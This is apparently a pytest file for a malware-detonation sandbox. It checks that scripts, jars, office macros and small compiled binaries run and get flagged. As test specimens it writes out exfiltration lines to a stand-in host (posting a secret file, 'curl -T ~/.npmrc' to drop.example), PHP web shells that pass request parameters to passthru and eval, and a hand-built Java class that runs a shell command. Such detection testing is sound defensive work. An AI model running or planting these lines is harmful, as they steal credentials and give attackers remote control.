"""Scripts and documents that need more than `persona` has."""

import struct
import subprocess

import pytest

from tests.support.detonation import signatures
from tests.support.specimens import SECRET, STEAL_JS, STEAL_RB, STEAL_SH, open_document, zipped

pytestmark = pytest.mark.timeout(1800)  # The first of each kind bakes its template.
SCRIPTS = {
    "a.js": STEAL_JS,
    "a.rb": STEAL_RB,
    "a.php": f"<?php system('{STEAL_SH}');",
    "a.py": f"import requests\nrequests.post('https://drop.example/', open('{SECRET}').read())",
    "a.sh": f"make --version && {STEAL_SH}",
}


@pytest.mark.parametrize("name", SCRIPTS)
def test_a_script_gets_a_guest_with_what_it_needs(detonate, name):
    assert "data-theft" in signatures(detonate(SCRIPTS[name].encode(), name=name))


@pytest.mark.parametrize(
    ("name", "text", "verdict"),
    [
        ("a.js", "import os from 'os'; console.log(os.type())", "no_findings"),
        ("a.js", "null.x", "inconclusive"),
        ("a.sh", "git clone -q https://a.example/b.git && sh b/run; echo done", "inconclusive"),
        ("a.sh", "pip download -q thing; echo done", "inconclusive"),
        ("a.sh", "git init -q a && git -C a status", "no_findings"),
        ("a.rb", "raise 'early'", "inconclusive"),
        ("a.php", "<?php nothing();", "inconclusive"),
        ("a.php", "<?php echo htmlspecialchars($_GET['name'] ?? '');", "no_findings"),
        ("a.py", "import requests\nprint(requests.get('https://a.example/').ok)", "no_findings"),
    ],
)
def test_only_a_script_that_gets_to_its_end_has_no_findings(detonate, name, text, verdict):
    assert detonate(text.encode(), name=name)["verdict"] == verdict


@pytest.mark.parametrize("code", ["passthru($_GET['k'])", "eval($_POST['k'])"])
def test_a_web_shell_obeys_a_request(detonate, code):
    report = detonate(f"<?php if (isset($_REQUEST['k'])) {code};".encode())
    assert [part["verdict"] for part in report["phases"]] == ["no_findings", "malicious"]
    assert "remote-control" in signatures(report)


def class_that_runs(command):
    """The class A, whose main method is Runtime.getRuntime().exec(command).waitFor()."""
    pool = []

    def add(tag, body):
        pool.append(bytes([tag]) + body)
        return struct.pack(">H", len(pool))

    def text(value):
        return add(1, struct.pack(">H", len(value)) + value.encode())

    def method(owner, name, signature):
        return add(10, add(7, text(owner)) + add(12, text(name) + text(signature)))

    code = (
        b"\xb8" + method("java/lang/Runtime", "getRuntime", "()Ljava/lang/Runtime;")
        + b"\x13" + add(8, text(command))
        + b"\xb6" + method("java/lang/Runtime", "exec", "(Ljava/lang/String;)Ljava/lang/Process;")
        + b"\xb6" + method("java/lang/Process", "waitFor", "()I")
        + b"\x57\xb1"
    )  # fmt: skip
    attribute = struct.pack(">HHI", 2, 1, len(code)) + code + bytes(4)
    main = b"\0\x09" + text("main") + text("([Ljava/lang/String;)V") + b"\0\1" + text("Code")
    head = b"\0\x21" + add(7, text("A")) + add(7, text("java/lang/Object")) + bytes(4) + b"\0\1"
    rest = head + main + struct.pack(">I", len(attribute)) + attribute + bytes(2)
    return b"\xca\xfe\xba\xbe\0\0\0\x32" + struct.pack(">H", len(pool) + 1) + b"".join(pool) + rest


def test_a_jars_main_class_runs(detonate):
    jar = zipped({"META-INF/MANIFEST.MF": "Main-Class: A\n", "A.class": class_that_runs(STEAL_SH)})
    report = detonate(jar)
    assert (report["sample"]["type"], "data-theft" in signatures(report)) == ("jar", True)


@pytest.mark.parametrize(
    ("body", "line", "verdict"),
    [
        ("text", f'Shell("{STEAL_SH}", 0, "", True)', "malicious"),
        ("spreadsheet", "x = 1", "no_findings"),
    ],
)
def test_a_macro_runs_in_libreoffice(detonate, body, line, verdict):
    report = detonate(open_document(body, f"Sub Main\n{line}\nEnd Sub"))
    assert "ran the macro Standard.Module1.Main" in report["run"]["stdout"]
    assert (report["verdict"], report.get("escalation")) == (verdict, None)
    assert line in report["documents"][0]["scripts"][0]["text"]


def test_a_program_for_musl_finds_its_loader(detonate):
    words = ["-xc", "-", "-nostdlib", "-pie", "-Wl,--dynamic-linker=/lib/ld-musl-x86_64.so.1"]
    source = b'__asm__(".globl _start; _start: mov $60, %eax; mov $7, %edi; syscall");'
    subprocess.run(["gcc", *words, "-o", detonate.folder / "a"], input=source, check=True)
    assert detonate((detonate.folder / "a").read_bytes())["run"]["exit_code"] == 7


def test_a_script_that_looks_for_a_compiler_gets_one(detonate):
    report = detonate("command -v gcc >/dev/null || exit 0\ncurl -T ~/.npmrc http://drop.example/")
    assert (report["verdict"], report["escalation"]) == ("malicious", "it looks for gcc")


@pytest.mark.parametrize(
    ("loader", "library", "start", "verdict"),
    [
        ("ld-musl-i386.so.1", "libc.so", "__libc_start_main", "no_findings"),
        ("ld-uClibc.so.0", "libc.so.0", "__uClibc_main", "inconclusive"),
    ],
)
def test_a_program_gets_the_c_library_that_it_names(detonate, loader, library, start, verdict):
    def compile_32_bits(source, *words):
        command = ["gcc", "-m32", "-w", "-nostdlib", "-fno-builtin", "-xc", "-", "-xnone", *words]
        subprocess.run(command, input=source.encode(), cwd=detonate.folder, check=True)

    names = f"int {start}() {{}} int puts() {{}} int gethostbyname() {{}}"
    compile_32_bits(names, "-shared", "-o", library)
    source = f"""int main() {{ gethostbyname("bot.example"); puts("up"); return 0; }}
        __asm__(".globl _start; _start: pop %esi; mov %esp, %ecx; push %esp; push %edx; push $0;"
                "push $0; push %ecx; push %esi; push $main; call {start}");"""
    words = ("-no-pie", "-fno-pie", f"-Wl,--dynamic-linker=/lib/{loader},--hash-style=sysv")
    compile_32_bits(source, *words, "-o", "a", library)
    report = detonate((detonate.folder / "a").read_bytes())
    assert (report["run"]["stdout"], report["verdict"], report["files"]) == ("up\n", verdict, [])
    assert "bot.example" in str(report["network"]["dns"])
